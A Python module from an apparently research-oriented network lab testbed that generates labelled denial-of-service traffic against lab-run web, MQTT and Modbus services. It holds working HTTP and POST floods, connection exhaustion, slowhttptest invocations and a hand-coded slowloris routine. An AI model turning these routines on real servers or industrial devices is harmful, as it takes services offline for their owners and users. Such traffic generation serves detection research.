"""Attacks that exhaust a service over completed connections, fast or slow."""

import asyncio

from lab import clients, devices, services
from lab.clients import Connection, Talk
from lab.scenario import Claim, family
from lab.testbed import Actor, Testbed


async def _hammer(bed: Testbed, port: int, talk: Talk, workers: int, period: float, tls: bool = False) -> None:
    """Each worker opens a new connection every `period` seconds, or as soon as its last one has ended."""

    async def work(source: str) -> None:
        await asyncio.sleep(bed.dice.uniform(0, min(period, 2)))
        async for _ in clients.ticks(bed, period, jitter=0.5):
            await clients.visit(bed.server, port, talk, source=source, tls=tls)

    await bed.record(*(work(bed.clients[worker % len(bed.clients)]) for worker in range(workers)))


async def _pile_up(bed: Testbed, port: int, talk: Talk, connections: int, rate: float, *others: Actor) -> None:
    """Open connections at `rate` a second, and replace those that the server closes."""

    async def hold(turn: int) -> None:
        await asyncio.sleep(turn / rate)
        async for _ in clients.ticks(bed, 10):
            await clients.visit(bed.server, port, talk)

    await bed.record(*map(hold, range(connections)), *others)


@family("dos", 5)
async def ab_flood(bed: Testbed) -> Claim:
    dice = bed.dice
    bed.wire(round_trip=dice.in_turn(0, 0.15, 0.03, 0.08, 0.005))
    bed.limit_bandwidth(dice.count(5e6, 40e6))  # or ab is done within a second
    await services.web(bed, port := dice.port(80, 8080))
    body = services.blank_file("body", dice.count(50, 3000))
    page = f"/{dice.pick(250, 612, 4000, 11000)}"
    options, path = dice.in_turn(("", page), ("-k", page), (f"-p {body}", "/login"), ("", page), ("-k", page))
    options = f"-n {12000 if '-k' in options else 3000} -c {dice.count(20, 300)} {options}"
    await bed.record(bed.run("ab", "-q", "-r", *options.split(), bed.url("http", port, path), may_fail=True))
    return bed.claim(f"ab {options.strip()} {path}", connections=20, requests=1000, replies=1000)


@family("dos", 8)
async def http_flood(bed: Testbed) -> Claim:
    """Random URLs and headers that defeat a cache, from one host or a small botnet."""
    dice = bed.dice
    bed.wire(clients=dice.in_turn(1, 1, 1, 8, 1, 1, 60, 1))
    tls = dice.in_turn(False, False, False, False, True)
    await services.web(bed, port := dice.port(443 if tls else 80), tls=tls)
    each, body = dice.in_turn(1, 1, 5, 1, 3, 50, 2, 1), dice.pick(0, 0, dice.count(50, 2000))
    page = "/login" if body else dice.pick("/612", "/4000", "/11000", "/missing")
    workers, rate = max(dice.count(10, 300), len(bed.clients)), dice.count(40, 500)
    keep, linger, reset = each > 1 or dice.chance(0.5), dice.pick(0, 0, 2), dice.chance(0.3)
    bed.seconds = min(bed.seconds, max(10, 3000 // rate))

    async def talk(link: Connection) -> None:
        if reset:
            link.reset_on_close()
        for _ in range(each):
            path = f"{page}?{dice.randbytes(dice.randint(2, 12)).hex()}"
            await link.http(path, headers=clients.browser_headers(bed), body=body, keep=keep)
            await asyncio.sleep(workers / rate if each > 1 else linger * workers / 300)

    await _hammer(bed, port, talk, workers, workers / rate, tls)
    description = f"{'POST' if body else 'GET'} flood by {workers} workers, {each} a connection, up to {rate} a second"
    return bed.claim(description + " over TLS" * tls, connections=10, requests=300, replies=300)


@family("dos", 4)
async def connection_exhaustion(bed: Testbed) -> Claim:
    """Connections that are opened and then say nothing. A bystander's pings show the time passing."""
    bed.wire(clients=2)
    bed.seconds += 20
    ping = bed.run("fping", "-q", "-S", bed.clients.pop(), "-c", bed.seconds, bed.server, may_fail=True)
    connections, rate = bed.dice.in_turn(1000, 150, 400, 80), bed.dice.count(20, 400)
    port, start = bed.dice.in_turn((80, services.web), (1883, services.mqtt), (502, devices.modbus))
    await start(bed, port)
    await _pile_up(bed, port, lambda link: link.reader.read(), connections, rate, ping)
    return bed.claim(f"{connections} silent connections to port {port}, {rate} a second", connections=80)


@family("dos", 6)
async def mqtt_modbus_flood(bed: Testbed) -> Claim:
    dice = bed.dice
    bed.wire()
    is_mqtt, each = dice.in_turn(True, False), dice.in_turn(1, 1, 2000, 2000, 20, 0)
    port = dice.port(1883 if is_mqtt else 502)
    await (services.mqtt if is_mqtt else devices.modbus)(bed, port)
    workers, size = dice.count(10, 100), dice.count(10, 120)
    rate = dice.count(80, 400) if each <= 1 else dice.count(500, 2000)
    bed.seconds = min(bed.seconds, (3000 if each <= 1 else 12000) // rate)

    async def talk(link: Connection) -> None:
        if is_mqtt:
            await link.mqtt_connect()
        for _ in range(each):
            await (link.mqtt_publish(10 * size, acknowledged=size % 2 == 0) if is_mqtt else link.modbus(size))
            await asyncio.sleep(workers / rate if each > 1 else 0)

    await _hammer(bed, port, talk, workers, workers / rate)
    description = f"{'MQTT' if is_mqtt else 'Modbus'} flood by {workers} workers, {each} requests a connection"
    return bed.claim(f"{description}, up to {rate} a second", connections=10, packets=1500, rate=80)


async def _slowhttptest(bed: Testbed, mode: str, path: str) -> Claim:
    dice = bed.dice
    bed.wire()
    bed.seconds = dice.randint(40, 110)
    connections = dice.in_turn(1000, 50, 200, 500)
    capacity, patience = dice.pick(4096, 4096, 256), dice.pick(20, 60, 300)
    await services.web(bed, port := dice.port(80, 8080), connections=capacity, patience=patience)
    options = f"{mode} -c {connections} -r {dice.count(max(10, connections / 10), 300)} -l {bed.seconds - 3}"
    await bed.record(bed.run("slowhttptest", "-v", 0, *options.split(), "-u", bed.url("http", port, path)))
    return bed.claim(f"slowhttptest {options}; nginx takes {capacity} connections", connections=45, held=40)


@family("dos", 4)
async def slow_headers(bed: Testbed) -> Claim:
    return await _slowhttptest(bed, f"-H -i {bed.dice.pick(2, 5, 10, 15)} -x {bed.dice.count(4, 64)}", "/612")


@family("dos", 3)
async def slow_body(bed: Testbed) -> Claim:
    return await _slowhttptest(bed, f"-B -i {bed.dice.pick(1, 5, 10)} -s 8192 -x {bed.dice.count(4, 32)}", "/login")


@family("dos", 3)
async def slow_read(bed: Testbed) -> Claim:
    window = bed.dice.pick("-w 10 -y 20", "-w 512 -y 1024")
    return await _slowhttptest(bed, f"-X {window} -n {bed.dice.pick(1, 5)} -z 32 -k {bed.dice.pick(1, 3)}", "/400000")


@family("dos", 4)
async def slowloris(bed: Testbed) -> Claim:
    """As the scripts of that name do it: a request that never ends, with one more header now and then."""
    dice = bed.dice
    bed.wire()
    bed.seconds = dice.randint(40, 110)
    await services.web(bed, port := dice.port(80), patience=dice.pick(20, 60, 300))
    connections, gap, headers = dice.in_turn(150, 500, 60, 250), dice.pick(3, 10, 15), clients.browser_headers(bed)

    async def talk(link: Connection) -> None:
        link.writer.write(f"GET /?{dice.randrange(2000)} HTTP/1.1\r\n".encode())
        link.writer.write(headers.encode())
        async for _ in clients.ticks(bed, gap):
            link.writer.write(f"X-a: {dice.randrange(5000)}\r\n".encode())
            await link.writer.drain()

    await _pile_up(bed, port, talk, connections, dice.count(15, 1000))
    return bed.claim(f"slowloris with {connections} connections, a header every {gap} s", connections=55, held=50)
